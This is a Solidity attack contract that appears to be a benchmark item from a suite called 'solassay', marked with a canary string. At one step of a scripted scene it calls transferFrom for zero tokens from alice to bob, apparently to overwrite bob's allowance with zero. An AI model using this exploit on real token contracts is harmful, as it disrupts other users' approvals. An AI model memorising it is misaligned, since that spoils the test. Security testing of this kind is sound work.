// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface TokenCreation {
    function transferFrom(address from, address to, uint256 amount) external returns (bool);
}

// Moves nothing from alice to bob, which overwrites bob's allowance with the stranger's, 0.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 2) return;
        Turns turns = Turns(msg.sender);
        TokenCreation(target).transferFrom(turns.addressOf("alice"), turns.addressOf("bob"), 0);
    }
}
